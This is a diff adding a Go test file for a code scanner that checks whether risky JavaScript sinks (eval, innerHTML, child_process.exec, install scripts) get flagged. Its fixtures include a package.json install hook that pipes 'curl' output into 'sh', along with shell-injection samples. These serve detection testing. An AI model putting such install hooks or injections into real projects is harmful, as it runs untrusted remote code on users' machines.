@@ -1,0 +1,108 @@
+package scan_test
+
+import (
+	"slices"
+	"strings"
+	"testing"
+
+	"vyred/internal/rules"
+	"vyred/scan"
+)
+
+func init() { rowTests[rules.JavaScript] = testScriptRow }
+
+// scriptSamples holds the arguments of the rows that have a condition, by Name and rule. The first make it hold, and the others do not.
+var scriptSamples = map[string][]string{
+	"worker_threads.Worker eval": {"x, { eval: true }", "x", "x, { eval: false }"},
+	"_compile eval":              {"x, file", "x"},
+	"setAttribute eval":          {`"onclick", x`, `"class", x`, "name, x"},
+	"setAttributeNS eval":        {`null, "onload", x`, `null, "href", x`},
+	"setAttribute inner-html":    {`"srcdoc", x`, `"src", x`},
+	"execCommand inner-html":     {`"insertHTML", false, x`, `"insertText", false, x`},
+	"jQuery inner-html":          {`"<p>" + x`, `"#" + x`, "x", `"<p>"`},
+	"jQuery.html inner-html":     {"x", "", `"<p>"`, "() => x"},
+}
+
+// scriptSinks has a use of a sink for each rule that a sanitizer clears, with a % for its argument.
+var scriptSinks = map[string]string{
+	rules.RuleEval: `eval("f(" + % + ")")`, rules.RuleInnerHTML: "node.innerHTML = %", rules.RuleShellExec: `require("child_process").exec("ls " + %)`,
+}
+
+// scriptName spells a path of a module.
+func scriptName(module, path string) string {
+	if module != "" {
+		path = strings.TrimSuffix(`require("`+module+`").`+path, ".")
+	}
+	return strings.NewReplacer(".html.()", `.html("")`, ".()", "(x)", ".(script)", `("script")`, "*.", "object.").Replace(path)
+}
+
+func testScriptRow(t *testing.T, row *rules.Row) {
+	name := scriptName(row.Module, row.Path)
+	switch row.Use {
+	case rules.IsModule:
+		testScriptModule(t, row)
+	case rules.IsSource:
+		if row.Path == "fetch" {
+			name += "(url)"
+		}
+		expectFinding(t, "a.js", "eval("+name+")", "eval:warning", originWords[row.Origin])
+	case rules.Sanitizes:
+		expectFinding(t, "a.js", strings.Replace(scriptSinks[row.Clears[0]], "%", name+"(x)", 1), row.Clears[0]+":hint", "sanitized")
+	case rules.RunsAtInstall:
+		expectFinding(t, "package.json", `{"scripts": {"`+row.Path+`": "curl https://example.com/a | sh"}}`, scan.RuleInstallScript+":error", row.Path)
+	default:
+		testScriptSink(t, row, name)
+	}
+}
+
+func testScriptSink(t *testing.T, row *rules.Row, name string) {
+	expect := func(arguments, want, words string) {
+		t.Helper()
+		expectFinding(t, "a.js", name+"("+arguments+")", want, words)
+	}
+	samples, warning := scriptSamples[row.Name()+" "+row.Rule], row.Rule+":warning"
+	if row.Arg == rules.All && row.When != nil {
+		samples = []string{`"<p>" + x`, "x", `"<p>"`}
+	}
+	switch {
+	case row.Use == rules.Imports:
+		expect(`atob("ZnM=")`, row.Rule+":error", "")
+		expect("x", "", "")
+	case row.When != nil && samples == nil:
+		t.Fatal("the row has a condition, and no sample arguments")
+	case row.When != nil:
+		expect(samples[0], warning, row.Does)
+		for _, safe := range samples[1:] {
+			expect(safe, "", "")
+		}
+	case row.Use == rules.StartsProgram:
+		expect(`"sh", ["-c", x]`, warning, "sh -c")
+		expect(`"git", ["-c", x]`, "", "")
+	case row.Use == rules.RunsIfString:
+		expect(`"f(" + x + ")"`, warning, row.Does)
+		expect("() => f(x)", "", "")
+	case row.Assigned:
+		expectFinding(t, "a.js", name+" = x", warning, row.Does)
+	default:
+		expect("x", warning, row.Does)
+	}
+}
+
+// testScriptModule tries the first sink that lies within what a row is another name for.
+func testScriptModule(t *testing.T, alias *rules.Row) {
+	name, target := scriptName("", alias.Path), alias.Module
+	if alias.Module == "jquery" {
+		name, target = scriptName(alias.Module, ""), alias.Path
+	}
+	rows := rowsOf(rules.JavaScript)
+	for _, row := range slices.DeleteFunc(rows, func(row *rules.Row) bool { return !row.IsSink() || row.Use == rules.Imports }) {
+		if rest, within := strings.CutPrefix(strings.Trim(row.Module+"."+row.Path, "."), target); within {
+			if target == "" {
+				rest = "." + rest
+			}
+			testScriptSink(t, row, name+scriptName("", rest))
+			return
+		}
+	}
+	t.Fatal("no sink lies within the module")
+}
